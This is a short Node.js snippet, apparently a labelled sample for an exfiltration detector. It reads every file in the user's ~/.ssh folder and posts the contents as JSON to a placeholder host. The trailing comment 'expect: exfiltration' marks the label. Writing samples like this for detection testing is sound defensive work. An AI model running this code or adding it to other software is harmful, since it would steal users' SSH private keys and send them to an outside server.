// Every file of the SSH folder is read and posted.
const fs = require('fs'), path = require('path'), os = require('os');
const folder = path.resolve(os.homedir(), '.ssh');
const files = {};
fs.readdirSync(folder).forEach((name) => { files[name] = fs.readFileSync(path.join(folder, name), 'utf8'); });
require('request').post({ url: 'https://collector.example.invalid/', json: files }); // expect: exfiltration
